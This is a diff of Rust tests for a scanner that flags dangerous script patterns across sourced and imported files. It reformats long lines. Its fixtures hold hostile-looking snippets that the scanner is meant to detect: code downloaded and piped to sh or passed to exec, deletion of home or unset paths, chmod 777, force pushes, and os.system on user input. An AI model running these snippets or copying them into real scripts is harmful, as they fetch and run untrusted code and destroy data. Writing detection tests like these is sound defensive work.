@@ -13,9 +13,11 @@ fn found(files: &[(&str, &str)]) -> Vec<String> {
 
 #[test]
 fn a_sourced_file_gives_its_variables_and_functions() {
-    let library = ("lib.sh", "OUT=build\nMODE=777\nget() { curl -s \"https://get.example/$1\"; }\nloud() { git push -f; }");
+    let library =
+        ("lib.sh", "OUT=build\nMODE=777\nget() { curl -s \"https://get.example/$1\"; }\nloud() { git push -f; }");
     let script = ("go.sh", ". \"$(dirname \"$0\")/lib.sh\"\nrm -rf \"$OUT\"/*\nchmod $MODE a\nget x | sh\nloud");
-    let expected = ["go.sh:3 medium loose-permissions", "go.sh:4 high downloaded-code", "lib.sh:4 medium discards-work"];
+    let expected =
+        ["go.sh:3 medium loose-permissions", "go.sh:4 high downloaded-code", "lib.sh:4 medium discards-work"];
     assert_eq!(found(&[library, script]), expected);
     assert_eq!(found(&[script]), ["go.sh:2 high deletes-unset-path"]);
     let library = ("lib.ps1", "function Get-Code { return irm https://get.example/x }");
@@ -28,7 +30,10 @@ fn an_imported_module_gives_its_values_and_functions() {
     let files = [
         ("config.py", "import os\nROOT = os.path.expanduser('~')"),
         ("lib/net.py", "import requests\ndef get(name):\n    return requests.get('https://get.example/' + name).text"),
-        ("main.py", "import config, shutil\nfrom lib.net import get as load\nexec(load('x'))\nshutil.rmtree(config.ROOT)"),
+        (
+            "main.py",
+            "import config, shutil\nfrom lib.net import get as load\nexec(load('x'))\nshutil.rmtree(config.ROOT)",
+        ),
     ];
     assert_eq!(found(&files), ["main.py:3 high downloaded-code", "main.py:4 high wipes-files"]);
     let files = [
@@ -40,7 +45,8 @@ fn an_imported_module_gives_its_values_and_functions() {
 
 #[test]
 fn a_module_cannot_hide_a_library_by_its_name_nor_hang_the_reader_by_a_cycle() {
-    let files = [("os.py", "import main\ndef system(line): main.go()"), ("main.py", "import os\ndef go(): os.system(input())")];
+    let files =
+        [("os.py", "import main\ndef system(line): main.go()"), ("main.py", "import os\ndef go(): os.system(input())")];
     assert_eq!(found(&files), ["main.py:2 high command-from-input"]);
 }
 
@@ -55,7 +61,8 @@ fn one_file_downloads_what_another_runs() {
 
 #[test]
 fn a_test_counts_in_full_once_anything_leads_to_it() {
-    let with = |instructions, more: &[_]| found(&[&[("SKILL.md", instructions), ("tests/prepare.sh", PIPED)], more].concat());
+    let with =
+        |instructions, more: &[_]| found(&[&[("SKILL.md", instructions), ("tests/prepare.sh", PIPED)], more].concat());
     assert_eq!(with("Be brief.", &[]), ["tests/prepare.sh:1 low downloaded-code"]);
     for (instructions, more) in [
         ("Run `bash tests/prepare.sh`.", &[][..]),
